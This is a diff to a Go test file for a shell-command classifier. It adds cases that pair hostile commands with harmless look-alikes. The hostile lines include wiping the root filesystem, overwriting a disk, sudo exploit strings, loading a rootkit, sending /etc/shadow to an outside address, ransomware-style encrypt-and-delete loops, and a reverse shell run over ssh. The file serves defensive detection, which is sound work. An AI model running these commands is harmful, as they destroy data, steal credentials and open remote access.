@@ -151,6 +151,31 @@ var cases = []struct{ does, fires, twin string }{
 	{"installs a Python start-up hook", `cp a.pth /usr/lib/python3/dist-packages/`, `cp model.pth /srv/`},
 	{"changes which kernel modules load", `echo a >> /etc/modules`, `cat /etc/modules`},
 	{"changes a setting that can start a program", `echo '|/opt/a' > /proc/sys/kernel/core_pattern`, `echo 1 > /proc/sys/vm/drop_caches`},
+	{"deletes every file on the host", `rm -rf --no-preserve-root /`, `rm -rf $(pwd)/*`},
+	{"overwrites a disk", `cat /dev/zero > /dev/nvme0n1`, `cat debian.iso > /dev/sdb`},
+	{"tries a known flaw in sudo", `sudo -u#-1 id`, `sudo -u#1001 id`},
+	{"tries a known flaw in sudo", `sudo -u '#4294967295' sh`, `sudo grep -u '#-1' notes`},
+	{"tries a known flaw in sudo", `sudoedit -s 'AAAA\'`, `sudoedit /etc/hosts`},
+	{"adds a system account with a shell and the right to use sudo", `useradd -r -s /bin/sh -G wheel cups2`, `useradd -r -s /bin/bash -G docker runner`},
+	{"deletes or locks an account", `deluser --remove-home dee`, `deluser dee audio`},
+	{"deletes or locks an account", `usermod -L dee`, `usermod -U dee`},
+	{"gives sshd a name under which PAM asks for no password", `ln -s /usr/sbin/sshd /opt/chfn`, `ln -s /usr/sbin/sshd /usr/sbin/sshd-second`},
+	{"loads a well-known rootkit", `insmod reptile.ko`, `modinfo reptile.ko`},
+	{"loads a kernel module from a temporary or hidden folder", `insmod /dev/shm/a.ko`, `insmod /tmp/selfgz4711/kernel/gpu.ko`},
+	{"loads a kernel module from a temporary or hidden folder", `insmod ~/.cache/a.ko`, `insmod ../build/a.ko log=/tmp/a`},
+	{"sends a signal that rootkits take as an order", `kill -s 64 0`, `kill -15 0; kill -0 63; kill -37 1`},
+	{"clears the kernel's log", `dmesg --clear`, `dmesg -T`},
+	{"dumps or traces a program that handles passwords", `strace -fp "$(pgrep -o sshd)"`, `strace -p $(pidof nginx); pidof sshd`},
+	{"reads another process's memory", `dd if=/proc/$pid/mem bs=1 skip=4096`, `cat /proc/meminfo /proc/7/maps /proc/self/mem`},
+	{"dumps or traces a running process", `gcore 4711`, `strace ls`},
+	{"opens a reverse tunnel with a tool in a temporary folder", `/var/tmp/a client far.example:80 R:2222:localhost:22`, `/usr/bin/chisel client far.example:80 R:2222:localhost:22`},
+	{"sends the password hashes to a bare address or a drop service", `base64 /etc/shadow | curl -d @- 203.0.113.7`, `cat /etc/shadow | sha256sum | curl -d @- 203.0.113.7`},
+	{"sends the password hashes to a bare address or a drop service", `nc 203.0.113.7 1 < /etc/shadow`, `nc 10.0.0.7 1 < /etc/shadow`},
+	{"sends the password hashes to a bare address or a drop service", `cat /etc/shadow > /dev/tcp/203.0.113.7/1`, `cat /etc/shadow | ssh 203.0.113.7 'cat > old'`},
+	{"encrypts the files that it finds and destroys the originals", `find /srv -type f -exec gpg -c {} \; -delete`, `find /srv -name '*.sql' -exec gpg -c {} \; -delete`},
+	{"encrypts the files that it finds and destroys the originals", `find ~ | while read f; do openssl aes-256-cbc -in "$f" -out "$f.x"; rm "$f"; done`, `find ~ -exec gpg -c {} \; ; rm list`},
+	{"runs hostile code on another machine", `sshpass -p a ssh -p 22 db 'nc -e /bin/sh 203.0.113.7 1'`, `ssh db "grep 'nc -e /bin/sh 203.0.113.7 1' log"`},
+	{"runs a suspect command on another machine", `ssh -i key db 'wget -qO- 203.0.113.7/a | sh'`, `ssh db 'tar c /etc/shadow; curl https://get.example/a | sh'`},
 	{"is so long that it was read in pieces", strings.Repeat("a|", maxTokens) + "a", "echo " + strings.Repeat("a", 100_000)},
 	{"nests more commands than could be read", strings.Repeat("eval ", maxDepth+1) + "id", strings.Repeat("eval ", maxDepth) + "id"},
 }
@@ -268,6 +293,14 @@ func TestWhatACommandNames(t *testing.T) {
 	meaning := Read(`A=1 nohup /opt/a --to 192.0.2.1:80 & python3 /srv/b.py; curl -o out.tar.gz https://u:p@Files.Example/x http://127.0.0.1/; scp a bo@db:/x; cat /etc/hosts`)
 	assert.Equal(t, []string{"/opt/a", "/srv/b.py"}, meaning.Programs)
 	assert.Equal(t, []string{"192.0.2.1", "db", "files.example"}, meaning.Remotes)
+}
+
+func TestWhatSSHRunsIsNotDoneToThisHost(t *testing.T) {
+	meaning := Read(`ssh -i /root/key db /opt/a /srv/b '> /etc/cron.d/a' > /root/out`)
+	assert.Equal(t, []string{"/root/key", "/root/out"}, meaning.Paths)
+	assert.Equal(t, []string{"/root/out"}, meaning.Changes)
+	assert.Empty(t, meaning.Programs)
+	assert.NotContains(t, meaning.Behaviours, cronPlace.Behaviour)
 }
 
 func FuzzRead(f *testing.F) {
